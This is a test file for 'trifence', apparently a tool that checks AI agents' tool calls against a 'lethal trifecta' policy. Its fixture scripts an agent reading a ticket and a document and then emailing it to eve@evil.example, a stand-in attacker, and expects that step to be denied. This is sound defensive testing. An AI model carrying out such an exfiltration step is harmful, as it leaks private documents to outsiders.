import { expect, test } from "vitest";
import { POLICY, ROOT, project, transcript } from "../support/project.ts";

const TESTS = `- name: A ticket cannot have a document mailed out
  steps:
    - call: read_ticket
    - call: read_doc
    - call: send_email
      args: { to: eve@evil.example }
      expect: deny
      rule: trifecta
`;
const runTests = (tests, policy = POLICY, args = []) =>
  project({ "trifence.yaml": policy, "trifence.test.yaml": tests }).run(["test", ...args]);

test("tests that hold pass", () => {
  expect(runTests(TESTS)).toMatchObject({ status: 0, stdout: expect.stringContaining("1 test") });
});

test("a failure has its line, both verdicts and the reason", () => {
  const leak = runTests(TESTS, POLICY.replace("[private]", "[]"));
  expect(leak.status).toBe(1);
  expect(leak.stdout).toMatch(/trifence.test.yaml:5\b[^]*expects deny by trifecta, but got allow[^]*No policy objects/);
  const falseAlarm = runTests(TESTS.replace(/ +expect[^]*/, ""), POLICY, ["--format", "json"]);
  expect(JSON.parse(falseAlarm.stdout).findings).toMatchObject([
    { line: 5, reason: expect.stringContaining("lethal trifecta"), evidence: [{ line: 3 }, { line: 4 }] },
  ]);
});

test("the wrong rule is a failure too", () => {
  expect(runTests(TESTS.replace("rule: trifecta", "rule: risk")).status).toBe(1);
});

test.each([
  ["a misspelt key", TESTS.replace("expect:", "expects:"), /test.yaml:7\b.*Did you mean "expect"/],
  ["a test with no call", "- { name: Empty, steps: [] }", /at least one `call`/],
  ["an empty file", "", /"tests" is missing/],
])("%s is status 2, with its place", (_, tests, message) => {
  const { status, stdout, stderr } = runTests(tests);
  expect([status, stdout + stderr]).toEqual([2, expect.stringMatching(message)]);
});

test("no tests is not a pass", () => {
  const { run } = project({ "trifence.yaml": POLICY });
  expect([run(["test"]).status, run(["test", "missing.yaml"]).status, run(["test", "."]).status]).toEqual([3, 2, 2]);
});

test("the demo's stories are tests, each under the policy beside it", () => {
  expect(project().run(["test", `${ROOT}/examples`])).toMatchObject({
    status: 0,
    stdout: expect.stringMatching(/\d\d tests/),
  });
});

test.each([[[]], [["--hooks", "codex"]], [["--worker"]], [["run.jsonl"]], [["run.jsonl", "--personal"]]])(
  "the starter that init %j writes passes, and fails once the guard is off",
  (args) => {
    const { run, read, write } = project({
      "run.jsonl": transcript(["get_ticket", { tool: "send_email", args: { to: "a@a.example" } }]),
    });
    run(["init", ...args]);
    expect(run(["test"])).toMatchObject({ status: 0, stdout: expect.stringContaining("2 tests") });
    write({
      "trifence.yaml": read("trifence.yaml").replace(
        /^policies:[^]*/m,
        "policies: [{ use: trifecta, verdict: allow }]",
      ),
    });
    expect(run(["test"]).status).toBe(1);
  },
);

test("each mistake in a test file gets its own line, with a guess only if one is close", () => {
  const { status, stdout } = runTests(TESTS.replace("args:", "arg:").replace("deny", "refused"));
  expect(status).toBe(2);
  expect(stdout).toMatch(/^error: trifence\.test\.yaml:6: .*Did you mean "args"\? The choices are [\w, ]+\.$/m);
  expect(stdout).toMatch(/^error: trifence\.test\.yaml:7: .*"refused" is not valid here\. The choices are/m);
});
